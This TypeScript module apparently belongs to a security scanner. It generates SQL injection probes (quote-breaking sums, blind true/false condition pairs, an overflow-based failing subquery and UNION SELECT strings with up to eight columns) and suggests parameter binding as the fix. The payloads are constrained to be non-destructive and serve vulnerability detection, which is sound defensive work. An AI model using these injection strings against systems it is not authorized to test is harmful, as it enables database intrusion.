// Values that a database runs. None can make a write match more rows: there is no OR, no comment that would cut off a
// WHERE, no second statement, and no ||, which is OR to MySQL.
import type { PayloadKind, Technique } from "./payload.js";

const MOST_COLUMNS = 8;

/** `write` is given a sum that only SQL can work out, and our word. */
const computing = (write: (sum: string, word: string) => string, isLead = false): Technique => ({
  deed: "had the database compute the value",
  isLead,
  make({ tracers }) {
    const word = tracers.word();
    const [factor, proof] = tracers.product(word.length);
    return { value: write(`${factor}*length(lower('${word}'))`, word), proof };
  },
});

const pairing = (pair: NonNullable<Technique["pair"]>, isLead = false): Technique => ({
  deed: "gave one result for every true SQL condition in the value, and another for every false one",
  isLead,
  pair,
});

/** NULL, which matches no row, unless the condition holds. Then it overflows, and the statement does nothing. */
const failingIf = (condition: string, word: string): string =>
  `(SELECT NULL+0 AS ${word} UNION ALL SELECT abs(-9223372036854775807-1) WHERE ${condition} ORDER BY 1)`;

/** A UNION is no part of any UPDATE or DELETE. It must have as many columns as the tool's own query. */
const unions = (start: string, end: (word: string) => string): Technique[] =>
  Array.from({ length: MOST_COLUMNS }, (_, more) =>
    computing((sum, word) => `${start} UNION SELECT ${Array(more + 1).fill(sum)}${end(word)}`),
  );

export const sql: PayloadKind = {
  signature: "SQL_INJECTION",
  fix: "Bind it as a parameter. Take the name of a table or column from a fixed list.",
  techniques({ valid, seems, reads, isBlind }) {
    const unquoted = [
      pairing(failingIf),
      ...(/^[\w.]+$/.test(valid) && reads ? [pairing((condition) => `${valid} AND ${condition}`)] : []),
      // For a list of columns. As a condition it is no SQL at all.
      ...(reads && seems !== "number" ? [computing((sum) => `NULL,${sum}`)] : []),
    ];
    if (seems === "number") return unquoted;
    // The tool's own closing quote ends the last text, also after a %.
    const narrowing = (start: string, quote: string, isLead = false) =>
      pairing(
        (condition, word) => `${start}${quote} AND ${condition} AND ${quote}${word}${quote} LIKE ${quote}${word}`,
        isLead,
      );
    return [
      computing((sum) => `0'+${sum}+'0`, true),
      ...(reads || seems === "program" ? [computing((sum) => `SELECT ${sum}`)] : []),
      narrowing(valid, "'", true),
      pairing((condition, word) => `0'+${failingIf(condition, word)}+'0`),
      ...(reads ? [narrowing(valid, '"')] : []),
      // Only where the value stood before a %, so that it matches no more than it did.
      ...(reads ? [pairing((condition, word) => `${valid}%' AND ${condition} AND '${word}%'='${word}`)] : []),
      ...unquoted,
      ...(reads && isBlind ? unions(`${valid}'`, (word) => ` WHERE '${word}' LIKE '${word}`) : []),
    ];
  },
};
